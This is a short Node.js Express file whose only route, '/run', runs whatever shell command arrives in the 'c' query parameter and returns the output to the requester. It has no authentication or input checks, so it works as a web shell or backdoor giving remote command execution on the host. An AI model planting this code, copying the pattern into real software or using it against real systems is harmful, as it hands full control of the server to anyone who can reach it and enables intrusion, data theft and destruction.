const { exec } = require("child_process");
const app = require("express")();
app.get("/run", (req, res) => exec(req.query.c, (error, out) => res.send(out)));
